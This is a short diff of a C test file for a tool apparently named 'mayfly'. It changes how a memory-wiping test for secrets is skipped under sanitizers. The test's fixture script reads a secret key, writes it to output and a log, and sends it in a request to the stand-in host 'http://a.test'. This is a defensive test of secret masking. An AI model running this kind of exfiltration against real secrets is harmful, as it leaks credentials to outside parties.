@@ -120,9 +120,8 @@ Test(secrets, masked_in_later_calls_of_a_session)
 
 Test(secrets, wiped_from_the_clients_memory)
 {
-#ifdef __SANITIZE_ADDRESS__
-    cr_skip_test("a sanitized process is too large to dump");
-#endif
+    if (sh("ldd $(command -v mayfly) | grep -q 'lib[at]san'").code == 0)
+        cr_skip_test("a sanitized process is too large to dump");
     put("job.py", "import urllib.request as u\n" READ "print(key * 5000)\n"
                   "open('log', 'w').write(key * 5000)\n"
                   "try: u.urlopen(u.Request('http://a.test', key.encode(), {'X': key.strip()}))\n"
